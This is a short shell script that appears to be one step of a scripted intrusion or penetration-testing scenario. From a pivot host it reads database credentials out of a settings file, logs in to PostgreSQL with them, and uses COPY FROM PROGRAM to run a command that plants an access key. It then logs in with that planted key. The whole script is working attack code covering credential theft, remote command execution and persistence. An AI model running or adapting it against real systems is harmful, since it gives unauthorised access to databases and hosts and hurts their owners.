# shellcheck shell=sh
on_pivot cat reporting/settings.yaml > found
reach 5432
user=$(PGPASSWORD=$(setting password < found) psql -qAt -h "$ADDRESS" -p "$PORT" postgres "$(setting user < found)" \
    -c "CREATE TEMP TABLE output (line text); COPY output FROM PROGRAM '$(key_planter); id -un'" -c 'TABLE output')
enter_with_key "$user" own_key
